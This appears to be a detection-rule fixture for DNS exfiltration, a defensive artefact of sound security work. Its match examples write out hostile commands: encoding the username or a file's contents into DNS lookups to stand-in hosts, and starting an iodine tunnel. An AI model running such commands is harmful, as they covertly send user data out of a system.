rule_id: exfiltration.dns
match:
  - dig $(whoami | base32).x.example.net
  - xxd -p data.bin | while read line; do nslookup $line.x.example.net; done
  - iodine -f t.example.net
no_match:
  - dig +short example.org
  - ping -c1 $(hostname)
